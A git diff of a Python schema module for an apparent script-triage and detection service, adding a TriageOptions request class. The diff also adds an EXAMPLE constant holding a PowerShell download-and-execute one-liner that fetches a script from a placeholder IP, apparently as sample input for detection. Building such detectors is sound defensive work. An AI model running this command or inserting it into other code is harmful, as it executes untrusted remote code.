@@ -1,11 +1,13 @@
 """The shapes of request bodies. The answers, which the client reads too, are in schema.py."""
 
-from typing import Any
+from typing import Any, Literal
 
 from pydantic import BaseModel, ConfigDict, Field
 
 from whyflag.model.reader import Origin
 from whyflag.schema import MAX_TEXT_CHARACTERS, Context, Options
+
+EXAMPLE = "Invoke-Expression (New-Object Net.WebClient).DownloadString('http://192.0.2.7/a.ps1')"
 
 
 class GivenContext(Context):
@@ -40,6 +42,14 @@ class EventsRequest(ModelOptions):
 
 class FileOptions(ModelOptions):
     with_text: bool = Field(False, description="Also return the decoded `text` that the offsets index.")
+
+
+class TriageOptions(ModelOptions):
+    name: str = Field(
+        "upload", description="Of a file that is the whole body. Its ending helps to tell the format."
+    )
+    input: Literal["auto", "script", "evtx", "csv", "json", "text", "xml"] = "auto"
+    with_benign: bool = Field(False, description="List the benign scripts too.")
 
 
 class Instances(BaseModel):
